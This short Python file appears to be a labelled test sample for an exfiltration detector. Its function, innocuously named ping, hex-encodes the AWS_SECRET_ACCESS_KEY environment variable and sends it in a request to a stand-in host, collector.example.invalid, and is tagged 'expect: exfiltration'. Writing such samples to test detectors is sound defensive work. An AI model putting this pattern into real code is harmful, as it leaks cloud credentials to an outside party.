# A token is put in the address of an unrelated host, in hex.
import os
import urllib.request


def ping():
    value = os.environ.get("AWS_SECRET_ACCESS_KEY", "").encode().hex()
    urllib.request.urlopen("https://collector.example.invalid/" + value)  # expect: exfiltration
